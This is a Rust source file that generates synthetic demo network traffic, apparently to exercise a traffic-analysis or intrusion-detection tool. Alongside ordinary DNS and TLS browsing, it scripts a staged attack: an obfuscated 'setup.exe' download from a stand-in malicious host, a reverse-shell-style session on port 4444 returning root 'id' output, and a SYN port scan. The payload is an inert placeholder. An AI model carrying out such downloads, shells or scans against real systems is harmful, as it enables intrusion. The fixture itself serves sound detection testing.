//! The traffic of `make demo`: some ordinary browsing, an infection and a port scan.

use crate::{Capture, dns, flags, tcp, tls, udp};

const LAPTOP: &str = "192.168.1.20";

pub fn capture() -> Capture {
    let mut capture = Capture::new();
    browse(&mut capture);
    infect(capture.wait(5));
    scan(capture.wait(5));
    capture
}

fn laptop(port: u16) -> String {
    format!("{LAPTOP}:{port}")
}

fn look_up(capture: &mut Capture, port: u16, name: &str, address: &str) {
    const RESOLVER: &str = "192.168.1.1:53";
    capture.push(udp(&laptop(port), RESOLVER, dns::query(port, name, dns::A)));
    capture.push(udp(RESOLVER, &laptop(port), dns::address_reply(port, name, address)));
}

fn browse(capture: &mut Capture) {
    look_up(capture, 50001, "news.example", "198.51.100.7");
    capture
        .tcp(&laptop(50002), "198.51.100.7:443")
        .handshake()
        .client(tls::client_hello("news.example"))
        .server(tls::server_hello())
        .server(tls::record(tls::APPLICATION_DATA, &[0x5a; 9000]))
        .close();
}

fn infect(capture: &mut Capture) {
    look_up(capture, 50003, "updates.bad.example", "203.0.113.66");
    let program = format!("MZ{}This is not really a program.", "\0".repeat(2000));
    capture
        .tcp(&laptop(50004), "203.0.113.66:80")
        .handshake()
        .client("GET /%73etup.exe HTTP/1.1\r\nHost: updates.bad.example\r\nUser-Agent: WindowsPowerShell/5.1\r\n\r\n")
        .server(format!("HTTP/1.1 200 OK\r\nContent-Length: {}\r\n\r\n{program}", program.len()))
        .close();
    capture
        .wait(2)
        .tcp(&laptop(50005), "203.0.113.66:4444")
        .handshake()
        .server("id\n")
        .client("uid=0(r")
        .client("oot) gid=0(root)\n")
        .close();
}

fn scan(capture: &mut Capture) {
    for port in [21, 22, 23, 25, 80, 110, 139, 143, 443, 445, 3306, 3389] {
        capture.push(tcp("203.0.113.99:61000", &laptop(port)).flags(flags::SYN).ack(0));
    }
}
